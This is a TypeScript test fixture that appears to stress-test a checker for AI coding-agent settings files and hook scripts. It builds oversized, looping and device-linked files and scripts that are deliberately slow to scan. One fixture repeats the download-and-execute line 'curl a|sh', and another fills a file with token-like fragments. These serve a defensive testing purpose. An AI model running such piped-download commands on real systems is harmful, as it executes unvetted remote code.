// Files that are designed to be slow or large. With each, `check` must finish within a second and 150 MiB.

import { execFileSync } from "node:child_process";
import { truncateSync } from "node:fs";
import { hook, SETTINGS } from "../support/samples.ts";
import { link } from "../support/scratch.ts";
import { range } from "./workloads.ts";

export const BAD_FILES = {
  "a FIFO": (box) => [box.write({ ".claude/other": "" }), execFileSync("mkfifo", [box.path(SETTINGS)])],
  "a link to a device": (box) => box.write({ [SETTINGS]: link("/dev/zero") }),
  "a link loop": (box) => box.write({ [SETTINGS]: link("settings.json") }),
  "a folder": (box) => box.write({ [`${SETTINGS}/x`]: "" }),
  "1 GB": (box) => [box.write({ [SETTINGS]: "" }), truncateSync(box.path(SETTINGS), 1e9)],
  "a million open brackets": (box) =>
    box.write({ [SETTINGS]: "[".repeat(1e6), ".codex/config.toml": `a = ${"[".repeat(1e6)}` }),
  "a megabyte of near-secrets": (box) => box.write({ [SETTINGS]: hook('token=" sk- Bearer ://a:b '.repeat(40_000)) }),
};

/** Scripts that an accepted hook reaches. With each, a deep `check` must finish within 10 seconds and 1,500 MiB. */
export const BAD_SCRIPTS = {
  "a Makefile that includes 150,000 words": { Makefile: `include ${"a ".repeat(150_000)}\ngo:\n` },
  "a megabyte of downloads piped to sh": { "a.sh": "curl a|sh\n".repeat(100_000) },
  "100 modules of nested spawn calls": Object.fromEntries([
    ["a.js", range(100, (i) => `require("./m${i}.js");`).join("")],
    ...range(100, (i) => [
      `m${i}.js`,
      `const { spawn } = require("child_process"); // ${i}\n${"spawn(".repeat(98_000)}`,
    ]),
  ]),
};
